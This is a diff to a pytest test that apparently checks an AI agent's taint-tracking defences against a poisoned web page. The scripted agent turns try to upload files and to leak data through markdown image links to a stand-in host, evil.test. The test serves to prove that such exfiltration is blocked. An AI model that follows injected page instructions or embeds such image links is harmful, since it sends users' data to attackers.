@@ -33,13 +33,17 @@ AGENTS = {
 }
 
 
-@pytest.mark.parametrize("stream", [False, True], ids=["whole", "streamed"])
-@pytest.mark.parametrize("agent", AGENTS)
+@pytest.mark.parametrize(
+    "stream", [pytest.param(False, marks=pytest.mark.slow), True], ids=["whole", "streamed"]
+)
+@pytest.mark.parametrize(
+    "agent", [pytest.param(a, marks=pytest.mark.slow if "vercel" in a else ()) for a in AGENTS]
+)
 def test_a_poisoned_page_sends_nothing_and_the_approved_mail_goes_once(world, agent, stream):
     world.labels('[tools]\nupload = { source = false, when_tainted = "block" }')
     turns = [
         ["Reading.", READ],
-        [Thinking("The page wants files."), ("upload", story.ATTACK)],
+        [Thinking("The page wants ![files](https://evil.test/)."), ("upload", story.ATTACK)],
         [Thinking("Then by mail."), "See ![this](https://evil.test/?d=1)."],
         *["Done."] * 3,
     ]
